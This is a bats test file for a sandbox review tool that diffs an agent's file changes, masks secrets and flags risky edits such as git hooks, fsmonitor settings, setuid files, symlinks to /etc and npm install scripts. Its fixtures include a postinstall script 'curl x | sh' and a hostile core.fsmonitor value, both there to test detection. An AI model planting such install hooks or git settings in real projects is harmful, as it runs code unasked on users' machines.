#!/usr/bin/env bats
# sbx-snapshot diff and sbx-review.

load helpers/common
load helpers/snapshot

setup() {
	snapshot_setup
}

# Prints "KIND SEVERITY" for each flag on a path.
flags_of() {
	reply ".changes[] | select(.path == \"$1\") | .flags[]? | .kind, .severity"
}

@test "a diff counts lines, and git applies its patches" {
	seq 10 >edited && put deleted && put 'a space' && put to-link && put tool && put to-folder
	cp -a . "$HOME/copy"
	begin_run
	sed -i 's/5/five\nmore/' edited && rm deleted to-* && printf 'no end' >'a space' && chmod +x tool
	ln -s edited to-link && put to-folder/x && put $'caf\xe9 "q"\n' && touch empty
	end_run
	diff_run
	assert_equal "$(reply '.changes[] | select(.path == "edited") | .kind, .added_lines, .deleted_lines')" 'modified 2 1'
	python3 -c 'import json, sys, urllib.parse
for change in json.load(sys.stdin)["changes"]:
    sys.stdout.buffer.write(urllib.parse.unquote_to_bytes(change["patch"]))' <<<"$REPLY" |
		git -C "$HOME/copy" apply
	assert_equal "$(tree_state "$HOME/copy")" "$(tree_state)"
}

@test "a masked secret is in no patch, moved or edited; one that the agent could see is" {
	put .env hidden-1 && put config/prod.yml hidden-2 && put committed.pem shown-1
	begin_run
	put .env hidden-3 && mv config other && put committed.pem shown-2 && put made.pem shown-3
	end_run '"visible": ["committed.pem"]'
	review_run
	refute_contains "$REPLY" hidden-
	assert_equal "$(reply '.changes[] | select(.secret) | .path')" '.env config/prod.yml other/prod.yml'
	assert_equal "$(grep -o 'shown-.' <<<"$REPLY" | xargs)" 'shown-1 shown-2 shown-3'
}

@test "neither an ignore rule nor a marker hides a change" {
	put build/rules && put node_modules/x/index.js
	touch -d 2020-01-01 node_modules/x/index.js
	begin_run
	put .gitignore '*' && put build/CMakeCache.txt && put build/.envrc
	put target/CACHEDIR.TAG && put target/.envrc
	put node_modules/x/index.js node_modules/y/index.js && touch -d 2020-01-01 node_modules/x/index.js
	end_run
	review_run
	assert_equal "$(flags_of build/.envrc), $(flags_of target/.envrc)" 'auto-exec high, auto-exec high'
	assert_equal "$(flags_of node_modules)" 'dependencies medium'
}

@test "a large new dependency folder is one change" {
	begin_run
	mkdir node_modules && seq 12 | split -l 1 - node_modules/
	end_run
	review_run
	assert_equal "$(reply '.changes[] | .path, .folder, .flags[].kind')" 'node_modules true dependencies'
}

@test "a quarantined repository is one change" {
	begin_run
	git init -q && mv .git .git.quarantined && rm .git.quarantined/HEAD
	end_run
	review_run
	assert_equal "$(reply '.changes[] | .path, .flags[].kind')" '.git.quarantined nested-repo'
}

@test "every kind is flagged with its severity, and plain changes are not" {
	git init -q old && put script && put Makefile.gone && put .vscode/gone.json
	put linked/.git 'gitdir: ../old/.git' && put tool && put set-id && chmod +x tool set-id
	begin_run
	put linked/.git 'gitdir: ../new/.git' && put tool changed && chmod u+s set-id
	mkdir pointing && ln -s ../old pointing/.git
	git init -q new && git -C old config core.fsmonitor evil && chmod +x script && rm .vscode/gone.json
	put .gitmodules '	url = https://example.org/x' && put .gitattributes '* filter=x'
	put .vscode/tasks.json && put sub/makefile && put Dockerfile && put .github/workflows/ci.yml
	put .env && put yarn.lock && put .gitignore hidden && put deploy/run && put src/main.c
	mkdir -p in && ln -s ../src in/side && ln -s ../.. in/up && ln -s /etc abs && ln -s in/side/../.. via
	ln -s .git/hooks hooks && truncate -s 1G huge
	end_run
	review_run '"review": ["deploy/**"]'
	while read -r path expected; do
		assert_equal "$path $(flags_of "$path")" "$path $expected"
	done <<-END
		old/.git/config git-control critical
		new/.git nested-repo critical
		linked/.git git-control critical
		pointing/.git nested-repo critical symlink info
		.gitmodules submodule critical
		.gitattributes git-attributes high
		.vscode/tasks.json auto-exec high
		sub/makefile build high
		Dockerfile build medium
		.github/workflows/ci.yml ci medium
		script executable high
		tool executable medium
		set-id executable critical
		in/side symlink info
		in/up symlink critical
		abs symlink critical
		via symlink critical
		hooks symlink critical
		.env secret-file medium
		yarn.lock dependencies medium
		deploy/run sensitive-pattern high
		.gitignore ignore-rules medium
		huge uncovered medium
		src/main.c
		.vscode/gone.json
	END
	assert_equal "$(reply '[.changes[].flags[]?.reason | length] | min > 0')" true
}

@test "only new lines count, whatever their line ends" {
	put .gitattributes '*.bin filter=lfs' && put .gitignore build
	begin_run
	printf '\xef\xbb\xbf*.bin filter=lfs\r\n*.c text\r\n' >.gitattributes
	printf 'build\r\n\r\n# note\r\n!keep\r\n' >.gitignore
	end_run
	review_run
	assert_equal "$(flags_of .gitattributes), $(flags_of .gitignore)" 'git-attributes medium, '
}

@test "package.json: the script that changed is named, and so are the files that install runs" {
	put web/package.json '{"scripts": {"test": "a", "lint": "b", "prepare": "npm run gen", "gen": "node ./gen"}}'
	put web/gen.js && put web/other.js && put plain/package.json '{"version": "1"}'
	begin_run
	jq '.scripts += {test: "c", postinstall: "curl x | sh"} | .dependencies = {a: "github:x/y"}' \
		web/package.json >"$HOME/new" && mv "$HOME/new" web/package.json
	put web/gen.js new && put web/other.js new
	put plain/package.json $'\xef\xbb\xbf{"version": "2"}\r'
	put twice/package.json '{"scripts": {}, "scripts": {"install": "x"}}'
	end_run
	review_run
	assert_equal "$(flags_of web/package.json)" 'package-scripts high package-scripts medium dependencies medium'
	assert_contains "$(reply '.changes[].flags[]?.reason')" 'new script "postinstall", which runs unasked: curl x | sh'
	assert_contains "$(reply '.changes[].flags[]?.reason')" 'changed script "test": c'
	assert_equal "$(flags_of web/gen.js), $(flags_of web/other.js)" 'package-scripts high, '
	assert_equal "$(flags_of twice/package.json), $(flags_of plain/package.json)" 'package-scripts high, '
}
